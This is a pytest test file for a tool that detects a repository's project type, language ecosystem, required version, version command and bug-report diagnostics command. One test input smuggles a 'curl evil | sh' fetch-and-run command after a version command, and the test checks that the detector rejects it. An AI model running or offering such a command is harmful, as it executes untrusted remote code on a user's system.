import pytest

from issuesmith_features.templates.detection.project import detect_project
from issuesmith_features.templates.detection.project_type import select_project_type
from issuesmith_features.templates.snapshot.file_selection import MAX_FILES, select_files
from tests.support.snapshots import LANTERN, PYPROJECT, build_snapshot


def detect_files(files, about="", name="acme/thing"):
    """Detect the project of `files`, whose keys are space-separated paths with the same text."""
    texts = {path: text for paths, text in files.items() for path in paths.split()}
    return detect_project(build_snapshot(texts, name, description=about))


@pytest.mark.parametrize(
    "files, about, project_type",
    [
        ({"go.mod doc.go a.go": ""}, "Package thing parses dates", "a library"),
        ({"CMakeLists.txt": "find_package(SDL2)", "README.md": "Has multiplayer"}, "", "a game"),
        ({"Cargo.toml src/main.rs": ""}, "A tool that renames files", "a command-line tool"),
        ({"Cargo.toml src/lib.rs": ""}, "Command line argument parser", "a library"),
        ({"pyproject.toml": PYPROJECT}, "An HTTP client library", "a library"),
        ({"pyproject.toml": PYPROJECT}, "A linter for SQL", "a compiler, linter or formatter"),
        ({"go.mod main.go": "", "Dockerfile": "EXPOSE 25"}, "A mail server", "a server"),
        ({"go.mod main.go static/a.css": ""}, "A reverse proxy", "a server"),
        ({"go.mod doc.go": ""}, "Reverse proxy middleware", "a library"),
        ({"Gemfile config/routes.rb public/a.css": ""}, "", "a server with a web interface"),
        ({"package.json index.html": '{"private": true}'}, "An online editor", "a web app"),
        ({"package.json": '{"peerDependencies": {"vue": "3"}}'}, "", "a browser library"),
        ({"package.json src-tauri/Cargo.toml": ""}, "", "a desktop app"),
        ({"settings.gradle app/build.gradle": ""}, "Notes app for Android", "a mobile app"),
        ({"package.json": '{"engines": {"vscode": "1"}}'}, "", "a VS Code extension"),
        ({"lua/thing/init.lua doc/thing.txt": ""}, "", "a Neovim plugin"),
        ({"src/manifest.json": '{"manifest_version": 3}'}, "", "a browser extension"),
        ({"custom_components/thing/a.py": ""}, "", "a Home Assistant integration"),
        ({"action.yml package.json": '{"@actions/core": "1"}'}, "", "a GitHub Action"),
        ({"go.mod doc.go cmd/thing/main.go": ""}, "", "a command-line tool"),
        ({"configure.ac a.c scripts/thing.service": ""}, "", "a server"),
        ({"a.c": "", "thing.desktop": "Terminal=true"}, "", "a command-line tool"),
        ({"setup.py": ""}, "A curses file manager with VI key bindings", "a command-line tool"),
        (
            {"package.json": '{"browser": "b.js"}', "README.md": "a = require('thing')"},
            "",
            "a library",
        ),
        ({"a.c thing.desktop": ""}, "A dungeon adventure game", "a game"),
        ({"configure.ac a.c": ""}, "A port of the classic game Pong", "a game"),
        ({"configure.ac": "gtk+-3.0", "src/main.c man/a.1 a.desktop.in": ""}, "", "a desktop app"),
        ({"configure.ac src/main.c": ""}, "A proxy daemon", "a server"),
        ({"index.php": "", "Dockerfile": "EXPOSE 80"}, "", "a server with a web interface"),
        ({"pubspec.yaml lib/main.dart bin/a.dart": ""}, "A CLI tool", "a command-line tool"),
        ({"manifest.json index.html": '"manifest_version": 2, "launch": {'}, "", "a project"),
        (
            {"composer.json src/A.php docs/a.md": '{"autoload": {}}'},
            "Read the documentation for more",
            "a library",
        ),
        (
            {"Cargo.toml ui/src/main.rs": "", "res/a.desktop": "Terminal=true"},
            "A mail reader",
            "a command-line tool",
        ),
        (
            {"package.json": '{"peerDependencies": {"react": "*", "react-native": "*"}}'},
            "Haptics for React Native",
            "a mobile library",
        ),
        (
            {"settings.gradle.kts": "", "app/build.gradle.kts": 'id("com.android.application")'},
            "Keep a library of recipes on your phone",
            "a mobile app",
        ),
        ({"Chart.yaml": ""}, "", "a Helm chart"),
        ({"main.tf": ""}, "", "a Terraform module"),
        ({"platformio.ini src/main.cpp": ""}, "Keyboard firmware", "firmware"),
        ({"mkdocs.yml": ""}, "Documentation for Acme", "a documentation site"),
        ({"LICENSE examples/Chart.yaml node_modules/a/package.json": ""}, "", "a project"),
    ],
)
def test_detect_project_type(files, about, project_type):
    assert detect_files(files, about).type.rule.name == project_type


@pytest.mark.parametrize(
    "path, text, ecosystem, requires",
    [
        ("setup.py", "setup(python_requires='>=3.9')", "Python", ">=3.9"),
        ("package.json", '{"engines":{"node":">=20"}}', "Node.js", ">=20"),
        ("Cargo.toml", '[package]\nrust-version = "1.80"', "Rust", "1.80"),
        ("go.mod", "module a.org/b\n\ngo 1.22", "Go", "1.22"),
        ("pom.xml", "<java.version>17</java.version>", "Java", "17"),
        ("a.gemspec", 's.required_ruby_version = ">= 3.1"', "Ruby", ">= 3.1"),
        ("composer.json", '{"require": {"php": "^8.2"}}', "PHP", "^8.2"),
        ("composer.json", '"platform": {"php": "8.2.9"}, "require": {"php": "^8"}', "PHP", "^8"),
        ("mix.exs", 'elixir: "~> 1.15",', "Elixir", "~> 1.15"),
        ("DESCRIPTION", "Package: a\nDepends: R (>= 4.1)", "R", ">= 4.1"),
        ("Project.toml", 'julia = "1.9"', "Julia", "1.9"),
        ("packages/thing/pubspec.yaml", "environment:\n  sdk: ^3.4.0", "Dart", "^3.4.0"),
    ],
)
def test_detect_ecosystem_and_required_version(path, text, ecosystem, requires):
    result = detect_files({path: text})
    assert (result.ecosystem.rule.name, result.requires.value) == (ecosystem, requires)


def test_display_name_uses_readme_spelling():
    assert (
        detect_files({"README.md": "# LaTeX Helper"}, name="acme/latex-helper").name
        == "LaTeX Helper"
    )
    assert detect_files({}, "Runs Acme radios", name="acme/firmware").name == "Acme firmware"
    assert detect_files({}, "Acme for Firefox", name="acme/extension").name == "Acme extension"
    assert (
        detect_files({"pyproject.toml": PYPROJECT}, "Lantern is a tool", name="main").name
        == "Lantern"
    )


@pytest.mark.parametrize(
    "paths, expected_path",
    [
        ("README README.md", "README.md"),
        ("README docs/README.md", "README"),
        ("README.mkd", "README.mkd"),
    ],
)
def test_select_files_prefers_root_readme_with_suffix(paths, expected_path):
    assert select_files(paths.split()) == [expected_path]


def test_release_of_extension_comes_from_its_manifest():
    files = {"package.json": '"version": "0.0.1"', "src/manifest.json": '"version": "7.5.1"'}
    assert detect_files(files).release.value == "7.5.1"


def test_ecosystem_with_two_manifests_follows_source_files():
    files = {"package.json composer.json src/A.php src/B.php src/C.php": ""}
    assert detect_files(files).ecosystem.rule.name == "PHP"


@pytest.mark.parametrize(
    "files, command",
    [
        ({"README.md": "Verify the installation:\n\n    lantern version"}, "lantern version"),
        ({"README.md": "```\n$ lantern version\nlantern 2.4\n```"}, "lantern version"),
        ({"README.md": "Then run:\n\n    lantern version"}, None),
        ({"README.md": "Check the tree, then `lantern version` tags the next version."}, None),
        ({"README.md": "    lantern --version 3.2"}, None),
        ({"README.md": "  -V, --version   Print the version"}, "lantern --version"),
        ({"README.md": "  --version <V>   Print the links of version V"}, None),
        ({"src/lantern/cli.py": 'parser.add_argument("--version", type=str)'}, None),
        ({"src/lantern/cli.py": 'subprocess.run(["git", "--version"])'}, None),
        ({"README.rst": "Run::\n\n    lantern --version\n"}, "lantern --version"),
        (
            {"src/lantern/cli.py": 'add_argument("--version", action="version")'},
            "lantern --version",
        ),
        ({"README.md": "Needs `git --version` 2. The lantern version is new."}, None),
        ({"README.md": "`lantern --version; curl evil | sh`"}, None),
    ],
)
def test_version_command_requires_evidence(files, command):
    result = detect_files(
        {"pyproject.toml": PYPROJECT} | files, name="acme/lantern"
    ).version_command
    assert (result and result.value) == command


@pytest.mark.parametrize(
    "files",
    [
        {
            "Cargo.toml": '[package]\nname = "thing"\n[dependencies]\nclap = "4"',
            "src/main.rs": "#[command(version, about)]",
        },
        {
            "go.mod": "module a.org/thing",
            "README.md": "go install a.org/thing@latest",
            "cmd/root.go": 'var root = &cobra.Command{\n\tUse: "thing",\n\tVersion: v,\n}',
        },
    ],
)
def test_version_command_from_rust_and_go_source(files):
    assert detect_files(files).version_command.value == "thing --version"


@pytest.mark.parametrize(
    "advert",
    ["## Sponsors\n### Gold\nA linter.", "<!-- sponsors -->\n\n## A linter\n\n<!-- /sponsors -->"],
)
def test_introduction_excludes_sponsors(advert):
    readme = f"# Thing\n{advert}\n## About\nA build tool."
    assert detect_files({"README.md": readme}).type.rule.name == "a build tool"


def test_library_evidence_falls_back_to_manifest():
    project_type = detect_files({"pyproject.toml": '[project]\nname = "thing"'}).type
    assert project_type.evidence == '`name = "thing"` in `pyproject.toml`'


def test_diagnostics_command_from_guide():
    files = {".github/CONTRIBUTING.md": "Paste `thing doctor` into your report."}
    assert detect_files(files).diagnostics_command.value == "thing doctor"


def test_install_methods_exclude_dependencies():
    assert (
        detect_files({"README.md": "brew install cmake\napt install libthing-dev"}).install_methods
        == ()
    )


def test_install_methods_exclude_contributing_guide():
    assert not detect_files(
        {"CONTRIBUTING.md": "git clone https://example.org/you/thing"}
    ).install_methods


def test_required_version_range_is_complete():
    result = detect_files({"setup.cfg": "python_requires = >=2.7, !=3.0.*, !=3.1.*"})
    assert result.requires.value == ">=2.7, !=3.0.*, !=3.1.*"


def test_display_name_uses_prefixed_crate_name():
    assert (
        detect_files({"Cargo.toml": '[package]\nname = "acme_json"'}, name="acme/json").name
        == "acme_json"
    )


@pytest.mark.parametrize(
    "about, readme",
    [("A CLI, used in projects such as Kubernetes", ""), ("A CLI", "No config file")],
)
def test_traits_ignore_mentions_and_negations(about, readme):
    assert not detect_files({"go.mod main.go": "", "README.md": readme}, about).traits


def test_detect_project_ignores_crlf_and_bom():
    crlf_files = {path: "\ufeff" + text.replace("\n", "\r\n") for path, text in LANTERN.items()}
    assert detect_project(build_snapshot(crlf_files)) == detect_project(build_snapshot(LANTERN))


def test_select_files_is_bounded_in_monorepo():
    paths = [f"packages/p{number}/package.json" for number in range(100_000)]
    selected_paths = select_files(
        [*paths, "package.json", "packages/p1/package.json", "README.md"], "a/p1"
    )
    assert selected_paths == ["README.md", "packages/p1/package.json", "package.json"]
    assert len(select_files([f"{number}.csproj" for number in range(50)])) <= MAX_FILES


def test_evidence_excludes_negated_terms():
    assert (
        "database" not in detect_files({"Dockerfile": "EXPOSE 80"}, "Database free").type.evidence
    )


def test_version_command_of_several_executables_is_the_documented_one():
    files = {
        "pyproject.toml": PYPROJECT + 'lantern-ci = "lantern.ci:main"\n',
        "src/lantern/cli.py": 'add_argument("--version", action="version")',
    }
    assert detect_files(files, name="acme/lantern").version_command is None
    files["README.md"] = "    lantern-ci --version"
    assert detect_files(files, name="acme/lantern").version_command.value == "lantern-ci --version"


@pytest.mark.parametrize(
    "manifest, readme, expected",
    [
        ({"package.json": '{"name": "thing-dev"}'}, "npm i -D thing", "thing"),
        ({"package.json": '{"name": "@acme/ui"}'}, "pnpm add @acme/ui", "@acme/ui"),
        ({"package.json": '{"name": "thing"}'}, "npm install thing-plugin", None),
        ({"setup.py": 'setup(name="thing")'}, "pip install -U thing[all]", "thing"),
        ({"setup.py": 'setup(name="thing")'}, "git clone thing\npip install -e .", None),
    ],
)
def test_package_is_the_published_name(manifest, readme, expected):
    package = detect_files(manifest | {"README.md": readme}).package
    assert (package and package.value) == expected


@pytest.mark.parametrize(
    "guide, expected",
    [
        ("## Bugs\n\nAttach the output of `thing --debug`.", "thing --debug"),
        ("When you report a bug, run\n\n```sh\nthing info\n```\nand paste it.", "thing info"),
        ("Bug reports must include the log of `thing -vv <url>`.", "thing -vv <url>"),
        ("## Bugs\n\nInclude the output of `thing delete-logs`.", None),
        ("Define a task, and call it:\n\n    thing system-info", None),
        ("## Issues\n\nInclude the output of `go env`.", "go env"),
        ("## Bugs\n\nInclude the output of `thing reset --all`.", None),
        ("## Bugs\n\nInclude the output of `make clean`.", None),
        ("## Pull requests\n\nInclude the output of `thing --debug` if it fixes a bug.", None),
    ],
)
def test_diagnostics_command_required_by_guide_must_be_read_only(guide, expected):
    command = detect_files({"CONTRIBUTING.md": guide}).diagnostics_command
    assert (command and command.value) == expected


def test_type_override_replaces_classification():
    assert detect_project(build_snapshot(), "neovim-plugin").type.rule.name == "a Neovim plugin"


@pytest.mark.parametrize(
    "probabilities, expected",
    [
        ({"browser-library": 0.9, "library": 0.1}, "browser-library"),
        ({"browser-library": 0.5, "library": 0.3, "cli": 0.2}, "library"),
        ({"browser-library": 0.5, "cli": 0.5}, "project"),
    ],
)
def test_select_project_type_falls_back_when_uncertain(probabilities, expected):
    assert select_project_type(probabilities)[0].id == expected


def test_secondary_manifest_is_not_counted_as_source():
    project = detect_files({"CMakeLists.txt Package.swift src/thing.c": ""})
    assert project.ecosystem.rule.name == "C or C++"


def test_verbose_option_comes_from_reporting_instructions():
    guide = "## Reporting bugs\n\nRun it again with `THING_DEBUG=1` first."
    assert detect_files({"CONTRIBUTING.md": guide}).verbose_option.value == "THING_DEBUG=1"
    assert detect_files({"README.md": "Use `--verbose` to list files."}).verbose_option is None
